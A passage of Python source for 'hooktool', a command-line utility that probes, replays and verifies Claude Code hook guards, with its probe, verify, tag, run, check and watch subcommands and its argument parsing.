        print_json({"findings": list(map(finding_as_json, findings)), "problems": problems})
    else:
        show_findings(findings, problems, args.all)
        others = [each for each in workspace.state.projects if each not in projects]
        if others and not chosen.is_named:
            left_out = plural(len(others), "other installed project")
            say(f"This leaves out {left_out}. For all of them: {how_to_run('report')}")
    has_errors = any(finding.severity == "error" for finding in findings)
    return int(has_errors or not chosen.all_names_valid)


# --- Probe command ---


def hook_run_as_json(hook_run: HookRun) -> Json:
    fields = {
        "hook": hook_run.hook.name,
        "rules": hook_run.rules,
        **verdict_fields(hook_run.verdict),
        "exit": hook_run.status,
    }
    if hook_run.same_bare is not None:
        fields["same_bare"] = hook_run.same_bare
    return fields


def trial_as_json(trial: Trial) -> Json:
    hooks = list(map(hook_run_as_json, trial.hook_runs))
    return {"from": trial.place, "ok": not trial.failure, "problem": trial.failure, "hooks": hooks}


def result_as_json(result: ProbeResult) -> Json:
    return {
        "project": str(result.project.root),
        "kind": result.kind,
        "hook": result.guard and result.guard.name,
        "call": result.call and result.call.id,
        "remark": result.remark,
        "name": result.probe.name,
        "expect": result.probe.expect,
        "ok": result.ok,
        "runs": list(map(trial_as_json, result.trials)),
    }


def probe_summary(results: list[ProbeResult]) -> Json:
    held = []
    for result in results:
        if result.probe.expect == "block" and not result.remark:
            held += [not trial.failure for trial in result.trials]
    same = Counter(hook_run.same_bare for hook_run in hook_runs_in(results))
    return {
        "cases": len(results),
        "failed": sum(not result.ok for result in results),
        "expected_blocks": len(held),
        "held": sum(held),
        "enforcement": sum(held) / len(held) if held else None,
        "compared": same[True] + same[False],
        "changed": same[False],
    }


def summary_lines(summary: Json) -> Iterator[str]:
    if expected := summary["expected_blocks"]:
        share = percent(summary["held"], expected)
        yield f"Enforcement: {share} ({summary['held']} of {expected} expected blocks held)"
    if summary["compared"]:
        changed = plural(summary["changed"], "result") if summary["changed"] else "no result"
        yield f"Wrapping changed {changed} in {plural(summary['compared'], 'comparison')}"


def show_result(result: ProbeResult, with_project: bool) -> None:
    label = f"{result.probe.expect:5} {result.probe.name}"
    if result.guard:
        label = f"{label}  [{result.kind}, {result.guard.name}]"
    if with_project:
        label += f"  ({result.project})"
    if not result.ok:
        word = "FAIL"
    elif result.remark == DEPENDS_ON_STATE:
        word = "state"
    else:
        word = "ok"
    print(paint(word.ljust(5)), printable(label))
    if result.remark:
        say(f"        {result.remark}")
    if result.call and not result.ok:
        say(f"        {result.trials[0].failure} on {date_and_time(result.call.when)}")
        show_field("input", input_text(result.call.tool, result.call.input), indent=8)
        show_field("again", how_to_run(f"try --call {shlex.quote(result.call.id)}"), indent=8)
    elif not result.ok:
        show_failures(result)


def show_failures(result: ProbeResult) -> None:
    places = defaultdict(list)
    for trial in result.trials:
        if trial.failure:
            places[trial.failure].append(trial.place)
    for failure, names in places.items():
        say(f"        from {', '.join(names)}: {failure}")
    words = {}
    for hook_run in hook_runs_in([result]):
        if hook_run.verdict.fault or hook_run.refuses_on_purpose:
            words[hook_run.hook.name] = hook_message(hook_run.verdict, hook_run.result)
    for name, text in words.items():
        show_field(f"{name} said", text, indent=8)


def show_difference(difference: Difference) -> None:
    _, name, before, now, call, is_fault = difference
    first_line = str(input_text(call.tool, call.input)).partition("\n")[0]
    text = clip(first_line or to_json(call.input), 100)
    word = "FAIL " if is_fault else "now  "
    print(paint(word), printable(f"{now} by {name} (was {before}): {call.tool} {text}"))


def difference_as_json(difference: Difference) -> Json:
    return {
        "project": str(difference.project.root),
        "hook": difference.name,
        "before": difference.before,
        "now": difference.now,
        "call": difference.call.id,
        "tool": difference.call.tool,
        "input": difference.call.input,
    }


def agrees_to_save(entry: Json) -> bool:
    if not (sys.stdin.isatty() and sys.stderr.isatty()):
        return False
    print(printable(to_json(entry)), file=sys.stderr)
    question = "Save this in hooktool.json? Not if it holds a secret. [y/N] "
    print(question, end="", file=sys.stderr, flush=True)
    return sys.stdin.readline().strip().lower() in ("y", "yes")


class ProbeRun:
    """All that one `probe` does, in every project."""

    def __init__(self, workspace: Workspace, args: argparse.Namespace) -> None:
        self.workspace = workspace
        self.args = args
        self.results: list[ProbeResult] = []
        self.differences: list[Difference] = []
        self.failed_searches: dict[
            Hook, Search
        ] = {}  # the searches that found nothing that a guard refuses
        self.unproved: list[Runnable] = []
        self.examined: set[Hook] = set()  # the user's guards are in every project
        self.not_loaded = examine(workspace, attrgetter("stops_loading"))
        self.replayed = self.saved = self.withheld = 0

    def probe(self, project: Project) -> None:
        """Run one project's declared probes and earlier refusals, then what the options add."""
        results = Prober(self.workspace, project).run(self.args.compare)
        replayer = Replayer(self.workspace, project)
        results += self.learned_results(replayer)
        if self.args.replay:
            number, differences = replayer.replay(self.args.since)
            self.replayed += number
            self.differences += differences
        if self.args.search:
            for guard in runnable_guards(self.workspace, project):
                if guard not in self.failed_searches and self.needs_bait(guard, results):
                    results += self.search(project, guard)
        self.results += results
        self.unproved += unproved_in(self.workspace, project, results)
        if self.args.save:
            self.save(project, results)

    def learned_results(self, replayer: Replayer) -> list[ProbeResult]:
        """Put each guard's earlier refusals to it again, unless that was done in this run."""
        guards = [hook for hook in replayer.hooks if hook not in self.examined]
        self.examined.update(guards)
        learned_cases: list[LearnedCase] = []
        for guard in guards:
            if self.args.replay or self.args.accept:
                learned_cases += replayer.cases_of(guard)
            else:
                learned_cases += replayer.few_cases_of(guard)
        return replayer.run(guards, learned_cases, self.args.accept)

    def needs_bait(self, guard: Hook, results: list[ProbeResult]) -> bool:
        """Whether to search for a call that a guard refuses.

        With --save, it must have refused one in this run, as an older proof has no case to save.
        """
        if not self.args.save:
            return not is_proved(guard, self.workspace)
        refusers = [each.hook for each in hook_runs_in(results) if each.refuses_on_purpose]
        return guard not in refusers

    def search(self, project: Project, guard: Hook) -> list[ProbeResult]:
        search = Search(self.workspace, project, guard)
        search.run()
        if not search.results:
            self.failed_searches[guard] = search
        return search.results

    def save(self, project: Project, results: list[ProbeResult]) -> None:
        saver = ProbeSaver(self.workspace, project, agrees_to_save)
        if entries := saver.entries(results):
            save_probes(project, entries)
        self.saved += len(entries)
        self.withheld += saver.withheld

    def summary(self) -> Json:
        summary = probe_summary(self.results)
        summary["failed"] += sum(each.is_fault for each in self.differences)
        summary["failed"] += sum(each.severity == "error" for each in self.not_loaded)
        return {
            **summary,
            "replayed": self.replayed,
            "saved": self.saved,
            "withheld": self.withheld,
        }

    def miss_rows(self) -> list[Json]:
        """Describe each guard that the search did not prove, with doctor's findings on it."""
        findings = examine(self.workspace) if self.failed_searches else []
        rows = []
        for guard, search in self.failed_searches.items():
            own = [each for each in findings if each.hook is guard and each.severity != "note"]
            row = {
                "project": str(search.project.root),
                "hook": guard.name,
                "why": search.why_not_proved(),
            }
            rows.append({**row, "findings": [f"{each.code}: {each.message}" for each in own]})
        return rows

    def as_json(self) -> Json:
        return {
            "summary": self.summary(),
            "cases": list(map(result_as_json, self.results)),
            "changed": list(map(difference_as_json, self.differences)),
            "not_found": self.miss_rows(),
            "not_loaded": list(map(finding_as_json, self.not_loaded)),
            "unprobed": self.unproved_names(),
        }

    def show(self) -> None:
        has_several = len({result.project for result in self.results}) > 1
        shows_all = not (self.args.replay or has_several)
        for result in self.results:
            if shows_all or result.is_notable:
                show_result(result, with_project=has_several)
        for difference in self.differences:
            show_difference(difference)
        for each in self.not_loaded:
            say(f"Not loaded: {tilde_path(each.file)}:{each.line}: {each.message}")
        for row in self.miss_rows():
            say(f"Not proved: {row['hook']}: {row['why']}")
            for finding in row["findings"]:
                say(f"  doctor: {finding}")
        if self.results:
            say("")
        say(*self.totals(), *self.next_steps())

    def totals(self) -> Iterator[str]:
        if self.args.replay:
            lapsed = [each for each in self.results if each.call and each.is_notable]
            changed = plural(len(self.differences) + len(lapsed), "verdict")
            yield f"Replayed {plural(self.replayed, 'distinct call')}: {changed} changed"
        yield from summary_lines(self.summary())
        if self.args.save:
            yield f"Saved {plural(self.saved, 'new probe')} in the project's .claude/hooktool.json"
        if self.withheld:
            cases = plural(self.withheld, "case")
            yield f"Left out {cases} that may hold a secret; run this in a terminal to choose"

    def next_steps(self) -> Iterator[str]:
        if any(each.call and not each.ok for each in self.results):
            yield f"If the change was meant: {how_to_run('probe --accept')}"
        for kind, heading in ((Hook, "Unproven guards"), (Rule, "Rules that no probe tested")):
            if names := self.unproved_labels(kind):
                yield f"{heading}: {', '.join(names)}"
        if self.args.search:
            if not self.results and not self.unproved:
                yield "No guard here is left to prove. For other projects, name them or use --scan."
            return
        if not self.results and not self.args.replay:
            yield "No declared probe and no earlier refusal was there to run."
        if any(isinstance(each, Hook) for each in self.unproved):
            yield f"To find a call that each refuses: {how_to_run('probe --search')}"

    def unproved_names(self) -> list[str]:
        return unique(each.name for each in self.unproved)

    def unproved_labels(self, kind: type[Runnable]) -> list[str]:
        found = [each for each in self.unproved if isinstance(each, kind)]
        if len({each.project for each in self.unproved}) == 1:
            return unique(each.name for each in found)
        return unique(f"{each.name} ({each.project})" for each in found)


@subcommand(
    PROJECTS,
    SCAN,
    option("--search", "find a call that each unproven guard refuses"),
    option("--replay", "put all real calls through the guards, and list what changes"),
    SINCE,
    option("--accept", "a guard was meant to stop refusing what it refused"),
    option("--save", "write the cases that held into hooktool.json"),
    option("--compare", "also run each declared probe without the wrapper"),
    AS_JSON,
)
def do_probe(args: argparse.Namespace) -> int:
    """Prove that guards block. The hooks really run, but the tool calls are never made.

    hooktool probe --search
    hooktool probe --replay --since 7d
    """
    if args.since and not args.replay:
        raise UsageError("--since goes with --replay")
    chosen = Selection(args)
    workspace = Workspace(unique([USER_SCOPE, *chosen.projects]), only_failures=True)
    is_sound = chosen.all_names_valid
    run = ProbeRun(workspace, args)
    for project in filter(attrgetter("root"), chosen.projects):
        try:
            run.probe(project)
        except ExpectedError as error:
            warn(error)
            is_sound = False
    if args.accept:  # the user asked for this to be stored, so a failure to store it is an error
        private_folder()
        workspace.proofs.save()
    else:
        save_proofs_or_warn(workspace.proofs)
    if args.json:
        print_json(run.as_json())
    else:
        run.show()
    return int(bool(run.summary()["failed"]) or not is_sound)


# --- Small commands ---


def given_pin(text: str | None) -> str:
    if text is None:
        return sha256(started_file().read_bytes())
    pin = text.strip().partition(" ")[0].lower()  # sha256sum prints the file's name after it
    if not re.fullmatch("[0-9a-f]{64}", pin):
        raise UsageError("--pin takes the 64 hexadecimal digits that sha256sum prints")
    return pin


def copies_to_verify(args: argparse.Namespace, pin: str) -> Iterator[Comparison]:
    state = InstallState.load()
    mirrors, projects = [], []
    for name in args.paths:
        path = Path(name).absolute()
        if args.template and path.is_dir() and not any(path.glob("hooktool.py*")):
            projects.append(project_at(str(path)))
        else:
            mirrors.append(path)
    yield from verify_release(mirrors, pin, state)
    if args.template:
        template = Template(args.template)
        for project in projects or state.projects:
            yield from verify_template(template, project, state)


def copy_as_json(found: Comparison) -> Json:
    return {**found._asdict(), "path": str(found.path), "repair": found.repair or None}


@subcommand(
    option(
        "paths",
        "mirrors to check too: files or folders; with --from, projects",
        nargs="*",
        metavar="PATH",
    ),
    option("--pin", "the release's SHA-256, as sha256sum prints it", metavar="SHA256"),
    option("--from", "also show each project's drift from it", dest="template", metavar="DIR"),
    AS_JSON,
)
def do_verify(args: argparse.Namespace) -> int:
    """Compare every copy of hooktool with the pin.

    hooktool verify --pin "$PIN" /mnt/mirror
    """
    pin = given_pin(args.pin)
    copies = list(copies_to_verify(args, pin))
    if args.json:
        rows = list(map(copy_as_json, copies))
        print_json({"pin": pin, "pinned": args.pin is not None, "copies": rows})
    else:
        say(f"Pin {pin}" if args.pin else f"No --pin, so this compares with itself, {pin}")
        table([(each.state, each.what, tilde_path(each.path), each.repair) for each in copies])
    return int(any(each.state != "same" for each in copies))


@subcommand(
    option("folder", "default: CLAUDE_PROJECT_DIR, else here", nargs="?", metavar="DIR"),
    needs_home=False,
)
def do_tag(args: argparse.Namespace) -> int:
    """Print the tag that a folder's firings are recorded under.

    hooktool tag ~/code/shop
    """
    say(project_tag(folder_at(args.folder or start_dir())))
    return 0


def callers_environment() -> Mapping[bytes, bytes]:
    """Return the environment without what Python has added to it, where that can be known."""
    return initial_environment("self") or os.environb


@subcommand(
    option("words", "shell text, or a program and its arguments", nargs="+", metavar="COMMAND"),
    needs_home=False,
)
def do_run(args: argparse.Namespace) -> int:
    """Run one command as a wrapped hook. The payload is on stdin, and the firing is recorded.

    hooktool run -- 'exit 0' < payload.json
    """
    form = ShellForm(args.words[0] if len(args.words) == 1 else shlex.join(args.words))
    with contextlib.suppress(OSError):
        private_folder()
    status = run_manually(form.command, callers_environment())
    if status < 0:  # a signal ended the command, so we end by the same one
        with contextlib.suppress(OSError):  # SIGKILL takes no handler
            _signal.signal(-status, _signal.SIG_DFL)
        os.kill(os.getpid(), -status)
    return status


@subcommand(
    option("--project", "the project's .claude/hooktool.json"),
    option("--user", "~/.claude/hooktool.json"),
    needs_home=False,
    listed=False,
)
def do_check(args: argparse.Namespace) -> int:
    """Apply one file's rules to the payload on stdin. `install` registers this hook.

    hooktool check --project < payload.json
    """
    if args.project == args.user:
        raise UsageError("give one of --project and --user")
    apply_rules("user" if args.user else "project", 0, 1, callers_environment())
    return 0


# --- Watch command ---


@subcommand(listed=False)
def do_watch(args: argparse.Namespace) -> int:
    """Speak up if a hook is broken. This is the SessionStart hook that `install --watch` registers.

    echo '{"source": "startup"}' | hooktool watch
    """
    payload = payload_fields(sys.stdin.buffer.read())
    if payload.get("source") == "compact":
        return 0
    is_real = payload.get("session_id") != PROBE_SESSION  # else a probe would start the probes
    watch = Watch(project_at(start_dir()), str(payload.get("source")) if is_real else None)
    alarms = watch.alarms()
    found = unique(alarms + watch.isolated(watch.reminders))
    if not found:
        return 0
    lines = ["hooktool: a hook is broken." if alarms else "hooktool: your hooks need a look."]
    lines += [f"- {clip(printable(line), 400)}" for line in found[:3]]
    if len(found) > 3:
        lines.append(f"- and {len(found) - 3} more")
    lines.append(f"See: {how_to_run('doctor')}")
    print(json.dumps({"systemMessage": "\n".join(lines)}))
    return 0


# --- Main ---

HELP_LAYOUT: Json = {"formatter_class": argparse.RawDescriptionHelpFormatter, "allow_abbrev": False}


def add_command(choices: Any, name: str, entry: Command) -> None:
    """Add a command's parser, with the help that its docstring gives."""
    summary, _, rest = (entry.run.__doc__ or "").partition("\n")
    examples = [line.strip() for line in rest.split("\n") if line.strip()]
    first_sentence = summary.partition(". ")[0].rstrip(".")
    # argparse lists any command that is given `help`, even as None.
    listing = {"help": first_sentence} if entry.is_listed else {}
    parser = choices.add_parser(
        name,
        **listing,
        description=summary.replace(". ", ".\n"),
        epilog="\n  ".join(["example:", *examples]),
        **HELP_LAYOUT,
    )
    for each in entry.options:
        parser.add_argument(each.name, **each.settings)


def argument_parser() -> argparse.ArgumentParser:
    parser = argparse.ArgumentParser(
        "hooktool",
        description=__doc__.partition("\n")[0],
        epilog="example:\n  hooktool install --user ~/code/shop\n  hooktool report",
        **HELP_LAYOUT,
    )
    parser.add_argument("--version", action="version", version=f"hooktool {__version__}")
    choices = parser.add_subparsers(dest="name", metavar="COMMAND", required=True)
    for name, entry in COMMANDS.items():
        add_command(choices, name, entry)
    return parser


def run_command(args: argparse.Namespace) -> int:
    entry = COMMANDS[args.name]
    if entry.needs_home and not getenv("HOME").startswith("/"):
        raise ExpectedError("HOME is not set to a full path, and hooktool keeps its files there")
    require_supported_python()
    Caches.may_be_written = not getattr(args, "dry_run", False)
    status = entry.run(args)
    sys.stdout.flush()
    if fact_cache.cache_info().currsize:  # only if this command has opened it
        fact_cache().save()
    return status


def main() -> int:
    gc.disable()  # a command is short, and collecting costs a large report a third of its time
    for stream in (sys.stdout, sys.stderr):
        if hasattr(stream, "reconfigure"):
            stream.reconfigure(errors="backslashreplace")
    args = argument_parser().parse_args()
    try:
        return run_command(args)
    except BrokenPipeError:
        os.dup2(os.open(os.devnull, os.O_WRONLY), 1)
        return 1
    except (ExpectedError, OSError) as failure:
        progress()
        warn(error_text(failure))
        return 2 if isinstance(failure, UsageError) else 1
    except KeyboardInterrupt:
        return 130
    finally:
        gc.freeze()  # or Python would collect it all once more as it exits


if __name__ == "__main__":
    sys.exit(main())
